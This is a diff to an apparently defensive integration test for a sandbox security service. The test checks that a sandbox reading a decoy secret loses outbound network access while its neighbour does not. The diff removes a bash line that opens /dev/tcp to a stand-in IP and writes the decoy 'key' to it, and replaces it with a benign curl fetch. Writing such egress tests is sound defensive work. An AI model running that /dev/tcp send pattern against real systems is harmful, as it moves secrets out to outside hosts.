@@ -13,13 +13,15 @@ from tests.support.world import need_root, program
 
 pytestmark = pytest.mark.services
 
-SEND = "exec 3<>/dev/tcp/198.51.100.7/80 && echo {} >&3"
+FETCH = "curl --silent --connect-timeout 2 --max-time 20 http://docs.example.test/"
+HOSTS = {"/etc/hosts": "198.51.100.7 docs.example.test\n"}
+TIMED_OUT = 28
 
 
 @pytest.fixture
 def socket_path():
     need_root()
-    program("runsc"), program("nft")
+    program("runsc"), program("nft"), program("curl")
     with tempfile.TemporaryDirectory(dir="/tmp") as folder:
         yield Path(folder) / "seccheck.sock"
 
@@ -36,7 +38,7 @@ def test_reading_a_decoy_blocks_that_sandbox_and_not_its_neighbour(tmp_path, soc
             enforcers={"nftables": {"namespace": bed.gateway.path}},
             policy={"approvers": [{"name": "alice", "token": {"file": "alice.token"}}]},
         ) as run:
-            thief, neighbour = bed.start("thief", {DECOY: "key"}), bed.start("neighbour")
+            thief, neighbour = bed.start("thief", HOSTS | {DECOY: "key"}), bed.start("neighbour", HOSTS)
             run.bind(workload="neighbour", containers=neighbour.container, addresses=neighbour.addresses)
             with bind("thief", task="task-1", server=run.url, token=TOKENS["launcher"]) as launch:
                 launch.add(container=thief.container, addresses=thief.addresses)
@@ -48,8 +50,8 @@ def test_reading_a_decoy_blocks_that_sandbox_and_not_its_neighbour(tmp_path, soc
                     return [each["lease"] for each in leases if each["confirmed"]]
 
                 assert {lease["workload"] for lease in eventually(confirmed)} == {"thief"}
-                assert thief.step(f"timeout 1 bash -c '{SEND.format('key')}'").returncode != 0
-                assert neighbour.step(SEND.format("hello")).returncode == 0
+                assert thief.step(FETCH).returncode == TIMED_OUT
+                assert neighbour.step(FETCH).returncode == 0
             run.stop()
 
     update = next(update for update in run.export("updates") if tags(update)["action"] == "block_egress")
